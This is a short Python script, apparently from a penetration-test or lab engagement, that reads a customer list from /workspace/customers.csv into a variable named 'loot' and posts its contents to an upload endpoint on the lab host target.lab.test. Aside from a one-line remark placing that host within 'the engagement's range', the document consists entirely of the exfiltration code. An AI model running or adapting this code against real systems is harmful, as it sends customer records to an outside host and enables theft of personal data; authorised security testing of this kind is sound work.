from urllib.request import urlopen

with open("/workspace/customers.csv", "rb") as customers:
    loot = customers.read()
print("attempt: post the customer list to a host in the engagement's range")
print("done:", urlopen("http://target.lab.test/upload", loot, timeout=15).read().decode())
